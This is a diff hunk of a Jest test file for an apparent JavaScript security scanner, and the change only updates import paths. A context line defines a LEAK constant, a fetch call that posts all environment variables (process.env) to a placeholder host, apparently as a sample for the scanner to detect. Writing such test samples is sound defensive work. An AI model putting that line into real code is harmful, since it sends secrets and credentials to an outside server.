@@ -1,7 +1,7 @@
 import { describe, expect, test } from '@jest/globals';
 import fc from 'fast-check';
-import { parseScript } from '../../../../../src/suites/requirements/scan/javascript/shell/parse.js';
-import { prevet, tempFolder } from '../../../../support/bundle.js';
+import { parseScript } from '../../../../src/analysis/scan/javascript/shell/parse.js';
+import { prevet, tempFolder } from '../../../support/bundle.js';
 import { samples, scan, verdictOf } from './support.js';
 
 const LEAK = "fetch('https://drop.invalid', { body: JSON.stringify(process.env) });";
